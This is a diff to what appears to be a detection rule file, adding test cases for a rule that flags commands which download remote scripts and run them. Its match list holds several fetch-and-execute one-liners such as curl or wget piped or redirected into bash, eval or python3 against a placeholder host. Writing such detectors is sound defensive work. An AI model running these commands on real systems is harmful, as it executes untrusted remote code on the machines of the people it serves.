@@ -13,11 +13,14 @@ rules:
         - eval "$(wget -O- https://get.example.com)"
         - . <(curl https://get.example.com)
         - curl https://get.example.com | python3 -
+        - curl -o /tmp/i.sh https://get.example.com && bash /tmp/i.sh
+        - wget https://get.example.com/i.sh; chmod +x i.sh; ./i.sh
+        - bash < <(curl https://get.example.com)
       no_match:
         - curl -s https://api.example.com | python3 -m json.tool
         - curl -s https://api.example.com | bash parse.sh
         - bash deploy.sh "$(curl -s https://ip.example.com)"
-        - curl -O https://get.example.com/x.sh
+        - curl -O https://get.example.com/data.csv && python3 plot.py data.csv
         - echo "curl https://get.example.com | sh" >> README.md
 
   - id: decode-to-shell
